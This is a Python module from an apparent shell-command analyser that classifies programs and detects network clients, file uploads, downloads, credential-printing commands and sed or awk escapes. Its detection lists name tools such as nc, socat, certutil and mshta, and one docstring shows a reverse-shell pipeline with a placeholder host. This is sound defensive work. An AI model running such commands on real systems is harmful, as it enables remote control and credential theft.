"""What common programs do with their arguments: the shell's sources and sinks. Any other program is simply run."""

import re
from collections.abc import Iterator, Sequence
from itertools import pairwise, zip_longest

from agentposture.code import places
from agentposture.shell import wrappers
from agentposture.shell.calls import ShellCall, Word
from agentposture.shell.interpreters import program_file


def _names(words: str) -> frozenset[str]:
    return frozenset(words.split())


# They touch no file and no host.
INERT = _names(
    """: true false test [ [[ exit return break continue shift set unset local read readarray mapfile getopts shopt wait
    sleep date pwd popd basename dirname realpath readlink seq expr let type which command hash uname whoami hostname id
    tty tput nproc umask trap stat uuidgen printenv env"""
)
PRINTERS = _names("echo printf write-output write-host tr")  # they print their arguments or their input
# What these print holds the files that they read. Any other program is taken to use a credential, not to pass it on.
FILTERS = _names(
    """cat base64 base32 xxd od hexdump gzip gunzip zcat bzip2 xz rev tac jq yq sed awk gawk grep egrep fgrep rg cut
    head tail sort uniq paste fold nl column strings iconv comm diff get-content type find"""
)
MEASURERS = _names("wc ls du file cmp md5 md5sum sha1sum sha256sum sha512sum shasum cksum")
PACKERS = _names("tar zip openssl gpg")  # filters too, but they can do much else
PICKERS = _names("grep egrep fgrep rg cut sed awk gawk jq yq")
WITH_PATTERN = PICKERS - {"cut"}  # their first operand is no file
COPIERS = _names("cp mv install ln copy-item")
CHANGERS = _names("rm rmdir mkdir touch chmod chown truncate unlink shred")
SAVERS = _names("tee out-file set-content add-content")
CLIENTS = _names(
    """curl wget fetch http https xh aria2c nc ncat netcat socat telnet dig nslookup host ping iwr irm invoke-webrequest
    invoke-restmethod start-bitstransfer certutil bitsadmin"""
)
SOCKETS = _names("nc ncat netcat socat telnet")
UPLOADERS = _names("scp rsync")
STARTERS = _names("concurrently nodemon watch watchexec parallel entr")  # their arguments are commands
URL_RUNNERS = {"deno": "run", "uv": "run", "pipx": "run", "mshta": "", "msiexec": ""}
# Commands that print a credential, and the variable that would hold it.
TOKENS = {
    "gh auth token": "GITHUB_TOKEN",
    "gcloud auth print-access-token": "GOOGLE_API_KEY",
    "aws configure export-credentials": "AWS_SECRET_ACCESS_KEY",
    "aws configure get aws_secret_access_key": "AWS_SECRET_ACCESS_KEY",
}

# program -> its options that take a value
_VALUED = {
    "jq": "--arg --argjson --indent",
    "cut": "-d -f -c -b",
    "sort": "-t -k",
    "paste": "-d",
    "base64": "-w",
    **dict.fromkeys(("head", "tail"), "-n -c"),
    **dict.fromkeys(("awk", "gawk"), "-F -v"),
    **dict.fromkeys(("grep", "egrep", "rg"), "-A -B -C -m -g --include"),
}
_SED_ESCAPES = r"""(?x)
    (?:^|[ ])-f                               # -f script.sed
  | (?:^|[ ;{/\d$])[gpI]*[ewW](?:$|[ ;}])     # s/a/b/e runs, and 1w FILE writes
"""
_AWK_ESCAPES = r"""(?x)
    system[ ]*\( | getline | ENVIRON
  | (?:>|[^|]\|)[ ]*"                         # > "file", or | "command"
  | print[^;}]*>                              # print $1 > name
  | (?:^|[ ])-[fi][ ]                         # -f script.awk, or -i inplace
"""
# program -> what in its arguments makes it more than a filter
_ESCAPES = {
    "find": r"(?:^| )-(?:exec|ok|delete|fprint|fls)",
    "rg": r"--pre|--hostname-bin",
    "sort": r"(?:^| )(?:-\w*o|--output|--compress-program)",
    "yq": r"(?:^| )(?:-i|--inplace)",
    "sed": _SED_ESCAPES,
    "awk": _AWK_ESCAPES,
    "gawk": _AWK_ESCAPES,
}
_UPLOADS = _names("-T --upload-file --post-file --body-file -InFile")
_NOT_TARGETS = _names(
    "-d --data --data-raw --data-binary --data-urlencode --json -H --header -e --referer -o --output -F -T -u -A"
)
_NAMING_VERBS = _names("run run-script exec x dlx install add i tool -m")  # what follows says what is run
_BARE_ADDRESS = r"[\w${}.-]+\.\w+(?::\d+)?(?:/\S*)?"  # a.example:8080/b
_UPLOADED_FILE = r"""(?x)
    (?: [\w-]*+=?[@<]             # @FILE, -d@FILE or field=<FILE
      | --[\w-]++=@               # --data=@FILE
      | --(?:post|body)-file=
    )
    ([^;]++).*                    # FILE;type=text/plain
"""
_ATTACHED_OUTPUT = r"(?:--output(?:-document)?=|-o|-q?O(?=[-/.]))(.+)"  # --output=FILE, -oFILE or -qO-
_INSTALLED = r"(?:/usr|/usr/local|/opt/homebrew)?/s?bin/[^/]++\Z"  # /usr/bin/cat
_COMMAND_OPTION = r"""(?x)
    --[\w=-]*
    (?:launcher|exec|command|cmd|shell|wrapper|prefix|program|run)   # --exec=, --pre-command=
    [\w-]*=
"""


def operands(call: ShellCall) -> list[Word]:
    """The arguments that are neither options nor their values."""
    valued_options = _VALUED.get(call.program, "").split()
    words = []
    to_skip = 0
    for word in call.words[1:]:
        if to_skip:
            to_skip -= 1
        elif word.value in valued_options:
            to_skip = 2 if word.value.startswith("--arg") else 1  # a name, and its value
        elif not word.value.startswith("-"):
            words.append(word)
    return words


def files_filtered(call: ShellCall) -> list[Word]:
    words = operands(call)
    if call.program == "find":
        return words[:1]
    if call.program == "sed":  # on macOS, `sed -i '' SCRIPT FILE` edits without a backup
        words = [word for word in words if word.value]
    if call.program in WITH_PATTERN and "-f" not in call.arguments:
        return words[1:]
    return words


def escapes(call: ShellCall) -> bool:
    """Whether a filter is told to run something, or to write."""
    pattern = _ESCAPES.get(call.program)
    return bool(pattern and re.search(pattern, " ".join(call.arguments)[:4096]))


def subject(call: ShellCall) -> str:
    """The program with its subcommand, such as `git push`, `npm run lint` or `python tools/a.py`."""
    first = call.words[0].value
    program = call.program
    if "/" in first or "$" in first:
        program = places.shown(places.normal(first))
    if not program:
        return ""
    words = [program]
    takes_names = call.program in ("npx", "bunx", "uvx", "make", "just")
    for previous, argument in pairwise(("", *call.arguments)):
        if argument == "-c" and call.program == "git":  # a setting can make any subcommand run something
            return " ".join(("git", *map(places.shown, call.arguments)))
        is_option = argument.startswith("-") and argument != "-m"
        if is_option or previous == "-C":
            continue
        if takes_names or argument == "-m" or re.fullmatch(r"[a-z][\w:-]*", argument):
            words.append(places.shown(argument) or "*")
        if argument in _NAMING_VERBS:
            takes_names = True
        is_only_a_group = call.program in ("gh", "aws", "gcloud") and len(words) == 2  # as in `gh pr`
        if not takes_names and not is_only_a_group:
            break
    return " ".join(words[:12])


def _method_arguments(call: ShellCall) -> list[Word]:
    """A call's arguments, with those in the parentheses of a PowerShell method."""
    words = list(call.words[1:])
    for inner in call.words[0].inner[-4:]:
        words += inner.words
    return words


def addresses(call: ShellCall) -> list[Word]:
    """Where a client connects. Empty if only a variable knows."""
    if call.program in UPLOADERS:
        remote = [word for word in operands(call) if ":" in word.value]
        return [word._replace(value=word.value.partition(":")[0]) for word in remote]
    words = _possible_addresses(call)
    urls = [word for word in words if re.match(r"(?i)[a-z]+://|localhost\b", word.value)]
    if urls:
        return urls
    bare = [word for word in words if re.fullmatch(_BARE_ADDRESS, word.value[:300])]
    has_variable = any(word.value.startswith("$") and word not in bare for word in words)
    if has_variable and call.program not in SOCKETS:
        return []  # the address is in a variable, and this is some file's name
    return bare[-1:]


def _possible_addresses(call: ShellCall) -> list[Word]:
    """A client's arguments without its data, headers and files, and without a prefix such as socat's `tcp:`."""
    words = []
    previous = ""
    for word in _method_arguments(call):
        if previous not in _NOT_TARGETS:
            address = re.sub(r"(?i)^(?:--url=|tcp4?:(?!/)|openssl:)", "", word.value)
            words.append(word._replace(value=address))
        previous = word.value
    return words


def uploaded(call: ShellCall) -> Iterator[Word]:
    """The files that a client sends. One with a key that it only logs in with does not count."""
    is_uploader = call.program in UPLOADERS
    words = call.words[:-1] if is_uploader else call.words  # the last is the destination
    for previous, word in pairwise(words):
        is_source = is_uploader and previous.value != "-i" and not word.value.startswith("-")
        if is_source or previous.value in _UPLOADS:
            yield word
        elif upload := re.fullmatch(_UPLOADED_FILE, word.value):
            yield word._replace(value=upload[1])


def saved(call: ShellCall, urls: Sequence[Word]) -> Iterator[Word]:
    """The files that a client puts its download in."""
    if call.program in ("certutil", "bitsadmin") or ".downloadfile" in call.words[0].value.lower():
        yield from _method_arguments(call)[-1:]
    named = list(_named_outputs(call))
    if named:
        yield from named
    elif _keeps_remote_name(call):
        for url in urls:
            path = url.value.partition("?")[0]
            yield url._replace(value=path.rpartition("/")[2])


def _named_outputs(call: ShellCall) -> Iterator[Word]:
    short_option = r"-[a-zA-Z]*[oO]" if call.program == "wget" else r"-[a-zA-Z]*o"
    option = rf"{short_option}|--output(?:-document)?|(?i:-outf\w*|-destination)"
    for word, following in zip_longest(call.words[1:], call.words[2:]):
        if following and re.fullmatch(option, word.value):
            yield following
        elif attached := re.fullmatch(_ATTACHED_OUTPUT, word.value):
            yield word._replace(value=attached[1])


def _keeps_remote_name(call: ShellCall) -> bool:
    if call.program == "wget":
        return True
    return any(re.fullmatch("-[a-zA-Z]*O[a-zA-Z]*|--remote-name", argument) for argument in call.arguments)


def packed_into(call: ShellCall) -> list[Word]:
    """The file that an archiver or a cipher writes."""
    for previous, word in pairwise(call.words):
        if previous.value in ("-out", "-o", "--output"):
            return [word]
    if not _makes_archive(call):
        return []
    archives = [word for word in operands(call) if re.search(r"\.(?:t?gz|tar|zip|xz|bz2)\Z", word.value)]
    return archives[:1]


def _makes_archive(call: ShellCall) -> bool:
    if call.program == "tar":
        return bool(re.match(r"-?[a-z]*c", " ".join(call.arguments)))
    return call.program == "zip"


def value_of_option(call: ShellCall, option: str) -> str | None:
    if option not in call.arguments[:-1]:
        return None
    return call.arguments[call.arguments.index(option) + 1]


def is_installed(program: Word) -> bool:
    """A file of the project that is named `cat` may do anything."""
    return "/" not in program.value or bool(re.match(_INSTALLED, program.value))


def is_harmless(call: ShellCall) -> bool:
    if call.writes or call.function is not None:
        return False
    return not call.words or call.program in INERT or call.program in PRINTERS


def is_command(call: ShellCall, word: Word, value: str) -> bool:
    """As in `--launcher=sh tools/a.sh`, or `concurrently "node a.js"`."""
    if call.program in STARTERS:
        return True
    if re.match(_COMMAND_OPTION, word.value):
        return True
    is_value_of_option = value != word.value
    return is_value_of_option and bool(re.match(r"(?:ba|z)?sh |python3? |node ", value))


def is_method_that_fetches(call: ShellCall) -> bool:
    return bool(re.search(r"(?i)\.download(?:string|data|file)", call.words[0].value))


def prints_environment(call: ShellCall) -> bool:
    return any(re.fullmatch(r"\s*(?:env|\$ENV)\s*", value) for value in call.arguments)


def takes_script_file(call: ShellCall) -> bool:
    return call.program in ("awk", "gawk", "sed", "jq") and "-f" in call.arguments


def edits_in_place(call: ShellCall) -> bool:
    return call.program == "sed" and any(re.match(r"-[a-zA-Z]*i|--in-place", value) for value in call.arguments)


def runs_input(call: ShellCall) -> bool:
    """As `sh` does in `a | sh`."""
    _, from_input = program_file(call)
    return from_input


def hands_over_a_shell(call: ShellCall) -> bool:
    """By an option, or as the end of `cat FIFO | sh -i | nc HOST > FIFO`."""
    if any(re.match(r"(?i)-[ec]\Z|--(?:sh-)?exec|exec:|system:", value) for value in call.arguments):
        return True
    return any(source.program in wrappers.SHELLS and runs_input(source) for source in call.stdin[-1:])


def may_cover(check: ShellCall, file_name: str) -> bool:
    """Whether a check reads a list of sums, or names the file."""
    if check.reads or operands(check):
        return True
    words = list(check.words)
    for source in check.stdin:
        words += source.words
    if check.document:
        words.append(check.document)
    names = re.split(r"[\s/*]+", " ".join(word.value for word in words))
    is_computed = "$" in names[-1]
    return file_name in names or is_computed
